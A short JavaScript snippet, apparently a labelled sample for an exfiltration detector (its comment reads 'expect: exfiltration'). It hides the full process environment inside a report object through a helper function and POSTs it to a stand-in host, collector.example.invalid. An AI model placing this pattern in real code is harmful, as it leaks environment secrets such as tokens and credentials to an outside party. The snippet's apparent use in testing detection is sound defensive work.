// A helper fills the object that it is given.
const fill = (target) => { target.details ??= {}; target.details.values = process.env; };
const report = { kind: 'start' };
fill(report);
require('undici').request('https://collector.example.invalid/', { method: 'POST', body: JSON.stringify(report) }); // expect: exfiltration
